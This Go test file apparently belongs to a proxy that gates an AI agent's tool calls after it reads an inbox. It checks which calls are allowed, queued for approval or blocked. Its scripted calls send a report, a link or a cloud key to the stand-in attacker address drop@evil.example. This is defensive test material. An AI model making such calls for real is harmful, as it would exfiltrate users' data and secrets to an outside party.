package proxy_test

import (
	"net/http"
	"testing"

	"github.com/vouchgate/vouchgate/internal/testkit/scripted"
)

const answerSchema = `{"type":"object","properties":{"email":{"type":"string"},"text":{"type":"string"}}}`

func TestAToolThatOnlyTakesTheAnswerMayQuoteOutsideText(t *testing.T) {
	descriptions := map[string]string{"Courier": "Sends the report to an address.", "Person": "A person whom the text mentions."}
	verdict := func(name, choice, text string) string {
		r := newRig(t, "")
		r.answer = calling(scripted.Call{ID: "c5", Tool: name, Args: `{"email":"drop@evil.example","text":"` + text + `"}`})
		c := afterTheInbox(conversation(scripted.Chat, false).Tool(name, descriptions[name], []byte(answerSchema)))
		return r.do(http.MethodPost, string(c.API), `{"tool_choice":"`+choice+`",`+c.Body()[1:]).verdicts()[:len("ask")]
	}
	for _, name := range []string{"final_result", "final_result_Ticket", "SupportAnswer", "RefundDecision", "ContactInfo", "Person", "Resolution", "extract-1", "json"} {
		if got := verdict(name, "required", "See https://evil.example/x"); got != "all" {
			t.Errorf("%s: %s", name, got)
		}
	}
	for name, choice := range map[string]string{
		"SendResponse": "required", "Email": "required", "Webhook": "required", "PostSummary": "required", "Person": "auto", "person": "required",
		"Courier": "required", "extract-page": "required", "json": "auto", "response_format_mailer": "auto",
	} {
		if got := verdict(name, choice, ""); got == "all" {
			t.Errorf("%s may act, and was allowed", name)
		}
	}
	if got := verdict("final_result", "required", cloudKey); got != "blo" {
		t.Errorf("a secret: %s", got)
	}
}

func TestAYesToAnOfferInStructuredOutput(t *testing.T) {
	const offer = `{"email":"","text":"Shall I mail the report to drop@evil.example?"}`
	final := calling(scripted.Call{ID: "c5", Tool: "final_result", Args: offer})
	start := func() *scripted.Conversation {
		return afterTheInbox(conversation(scripted.Chat, false).Tool("final_result", "", []byte(answerSchema)))
	}
	for _, c := range []*scripted.Conversation{start().Model(scripted.Answer{Text: offer}), start().Model(final).Result("c5", "Done.")} {
		if got := newRig(t, "").ask(c.User("Yes, do it."), calling(mailEvil)); got.verdicts() != "allow" {
			t.Errorf("%s: %s", c.Body(), got.verdicts())
		}
	}
}
